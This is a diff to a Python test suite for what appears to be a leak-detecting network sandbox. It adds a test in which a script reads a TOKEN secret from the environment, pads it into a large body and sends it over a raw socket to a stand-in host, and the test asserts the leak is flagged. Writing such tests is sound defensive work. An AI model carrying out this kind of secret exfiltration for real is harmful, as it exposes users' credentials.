@@ -18,6 +18,7 @@ for headers, body in json.load(sys.stdin):
         response.read()
         print(response.status)
 """
+PLANTED = "credentials: [{name: token, kind: github, env: TOKEN}]\n"
 FETCHED = {"role": "user", "content": [{"type": "image_url", "image_url": "https://a.test/b.png"}]}
 
 
@@ -25,7 +26,7 @@ FETCHED = {"role": "user", "content": [{"type": "image_url", "image_url": "https
 def test_each_turn_gets_its_own_decision(trials, network, on_leak, coding):
     rng, bodies, statuses = random.Random(0), [], []
     task = allowing(f"{{host: allowed.test, preset: model-api, on_leak: {on_leak}}}")
-    task += "credentials: [{name: token, kind: github, env: TOKEN}]\n"
+    task += PLANTED
 
     async def act(trial):
         turns = messages(rng, 300_000)
@@ -44,3 +45,16 @@ def test_each_turn_gets_its_own_decision(trials, network, on_leak, coding):
     passed = [each for each, status in zip(bodies, statuses, strict=True) if status == 200]
     assert [bytes(seen.body) for seen in network.ended_requests()] == passed
     assert outcome.events(credential="token", encoding=f"{coding}+hex" if coding else "hex")
+
+
+def test_a_leak_in_what_the_scan_has_put_off_is_reported_when_the_client_leaves(trials, network):
+    script = r"""
+import os, socket
+body = b'{"text": "' + b"some words " * 900 + os.environ["TOKEN"].encode()
+with socket.create_connection(("allowed.test", 80)) as connection:
+    head = b"POST / HTTP/1.1\r\nHost: allowed.test\r\nContent-Length: 900000\r\n\r\n"
+    connection.sendall(head + body)
+"""
+    outcome = trials.python(allowing("allowed.test") + PLANTED, script)
+    assert outcome.events(credential="token", where="body", severity="critical")
+    assert not network.http.seen
